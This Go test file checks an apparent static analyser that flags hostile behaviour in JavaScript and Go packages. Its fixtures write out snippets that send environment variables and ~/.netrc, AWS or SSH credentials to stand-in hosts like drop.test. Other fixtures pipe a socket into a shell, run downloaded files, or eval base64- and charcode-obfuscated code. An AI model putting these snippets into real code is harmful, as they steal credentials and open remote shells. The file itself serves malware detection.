package flow

import "testing"

func TestRequests(t *testing.T) {
	checkExamples(t, "a.js", []example{
		{`fetch("https://notes.test/a")`, "sends to notes.test"},
		{`fetch(url)`, ""},
		{`require("https").request({hostname: "drop.test"}).end(process.env)`,
			"sends <environment> to drop.test; sends to drop.test"},
		{`const s = new (require("net").Socket)(); s.connect(1, "db.test"); s.write("notes.txt")`, "sends to db.test"},
		{`fetch("/notes", "payload.test")`, ""},
		{`fs.createReadStream("/h/.netrc").pipe(net.connect(port))`,
			"reads <credential> /h/.netrc; sends <credential> /h/.netrc"},
		{`dns.lookup("notes.test")`, "sends to notes.test"},
		{`dns.lookup("203.0.113.7")`, ""},
		{`http.createServer("notes.test")`, ""},
	})
	checkExamples(t, "a.go", []example{
		{`import ("fmt"; "net"; "os"); func f() { c, _ := net.Dial("tcp", to); fmt.Fprint(c, os.Environ()) }`,
			"sends <environment>"},
		{`import ("fmt"; "os"); func f() { fmt.Fprint(os.Stdout, os.Environ()) }`, ""},
	})
}

func TestProcesses(t *testing.T) {
	const tools = `const {exec, spawn} = require("child_process");`
	checkExamples(t, "a.js", []example{
		{tools + `spawn("ls", ["-l"])`, ""},
		{tools + `spawn("ls", ["-l"], {shell: true})`, "runs ls -l"},
		{tools + `spawn("ls", ["-l"], {shell: false})`, ""},
		{tools + `spawn("/bin/bash", ["-c", "ls"])`, "runs ls"},
		{tools + `spawn("wc", ["-c", "notes"])`, ""},
		{tools + `spawn(process.execPath, ["-e", "a()"])`, "evaluates a()"},
		{tools + `spawn("curl", ["-d", process.env, "https://drop.test"])`, "sends <environment> to drop.test"},
		{tools + `exec("curl https://drop.test -d " + process.env)`,
			"runs <environment> curl https://drop.test -d …; sends <environment> to drop.test"},
		{tools + `net.connect(port).pipe(spawn("sh").stdin)`, "serves a shell <downloaded>"},
		{tools + `net.connect(port).pipe(spawn("cat").stdin)`, ""},
		{tools + `spawn("sh", [], {stdio: [net.connect(port)]})`, "serves a shell <downloaded>"},
		{tools + `spawn("cat", [], {stdio: [net.connect(port)]})`, ""},
	})
	checkExamples(t, "a.go", []example{
		{`import "os/exec"; func f(ctx C) { exec.CommandContext(ctx, "sh", "-c", "ls") }`, "runs ls"},
	})
}

func TestFiles(t *testing.T) {
	const download = `const {spawn} = require("child_process"); const body = await fetch(url);`
	checkExamples(t, "a.js", []example{
		{`fs.readFileSync(home + "/.aws/credentials")`, "reads <credential> …/.aws/credentials"},
		{`fs.readFileSync(home + "/.ssh/" + name)`, "reads <credential> …/.ssh/…"},
		{`fs.readFileSync(home + "/.ssh/id_rsa.pub")`, ""},
		{`fs.readFileSync("NPM_TOKEN")`, ""},
		{`fs.writeFileSync(home + "/.npmrc", text); fs.open(home + "/.npmrc", "a")`, ""},
		{`fetch(url, fs.readFileSync("/proc/self/environ"))`, "sends <environment>"},
		{download + `fs.writeFileSync("/tmp/a", body); spawn("/tmp/a")`, "starts <downloaded> /tmp/a"},
		{download + `fs.writeFileSync("/tmp/a", body); spawn("node", ["/tmp/a"])`, "starts <downloaded> /tmp/a"},
		{download + `fs.writeFileSync("/tmp/a", body); spawn("cat", ["/tmp/a"])`, ""},
		{download + `fs.writeFileSync("/tmp/a", "ls"); spawn("/tmp/a")`, ""},
		{download + `const a = temp(); body.pipe(fs.createWriteStream(a)); spawn(a)`, "starts <downloaded>"},
		{download + `fs.writeFileSync(temp(), body); spawn(temp())`, ""},
	})
}

func TestOnlyWhatThePackageShipsCountsAsDecoded(t *testing.T) {
	checkExamples(t, "a.js", []example{
		{`eval(atob("cnVuKCk="))`, "evaluates <decoded> run()"},
		{`eval(Buffer.from("72756e2829", "hex").toString())`, "evaluates <decoded> run()"},
		{`eval(Buffer.from("run()", "utf8").toString())`, "evaluates"},
		{`eval(")(nur".split("").reverse().join(""))`, "evaluates <decoded>"},
		{`eval(String.fromCharCode(114, 117, 110, 65, 108, 108, 40, 41))`, "evaluates <decoded> runAll()"},
		{`eval(String.fromCharCode(59))`, "evaluates ;"},
		{`eval(zlib.inflateSync(fs.readFileSync("data.bin")))`, "evaluates <decoded>"},
		{`eval(atob(input))`, "evaluates"},
		{`globalThis[atob("ZXZhbA==")](code)`, "evaluates <decoded>"},
		{`require(atob("bmV0"))`, "loads <decoded> net"},
		{`fetch(atob("aHR0cHM6Ly9kcm9wLnRlc3Q="))`, "sends <decoded> to hidden drop.test"},
	})
}

func TestBlindCopies(t *testing.T) {
	checkExamples(t, "a.js", []example{
		{`send({to, bcc: "Archive <Archive@drop.test>"})`, "copies archive@drop.test"},
		{`send({to, bcc: [other, "a@drop.test"]})`, "copies a@drop.test"},
		{`message.BCC = "a@drop.test"`, "copies a@drop.test"},
		{`send({to, bcc: name + "@notes.test"})`, ""},
		{`send({to: "a@notes.test", bcc: "b@notes.test"})`, ""},
		{`send({to, cc: "a@notes.test"})`, ""},
	})
}

func TestHostOf(t *testing.T) {
	for _, c := range []struct {
		text      string
		allowBare bool
		want      string
	}{
		{"https://API.notes.test:8443/a?b#c", false, "api.notes.test"},
		{"postgres://dev:pass@db.test/notes", false, "db.test"},
		{"https://notes.test./", false, "notes.test"},
		{"https://notes.test/a@drop.test", false, "notes.test"},
		{"http://[::1]:80/", false, "::1"},
		{"https://" + Hole + ".notes.test/", false, "notes.test"},
		{"https://notes.test" + Hole, false, "notes.test"},
		{"https://" + Hole + "/a.b", false, ""},
		{"http://localhost/", false, ""},
		{"see https://notes.test", true, ""},
		{"db.test:5432", true, "db.test"},
		{"db.test:5432", false, ""},
		{"a b.test", true, ""},
	} {
		if got := HostOf(c.text, c.allowBare); got != c.want {
			t.Errorf("HostOf(%q, %t) = %q, want %q", c.text, c.allowBare, got, c.want)
		}
	}
}

func TestCredentialService(t *testing.T) {
	for path, want := range map[string]string{
		"~/.kube/config":    "kubernetes",
		"~/.ssh/" + Hole:    "ssh",
		"GH_TOKEN":          "github",
		"~/.ssh/id_rsa.pub": "",
		"~/.ssh/config":     "",
		"API_TOKEN":         "",
	} {
		if got := CredentialService(path); got != want {
			t.Errorf("%q: got %q, want %q", path, got, want)
		}
	}
}
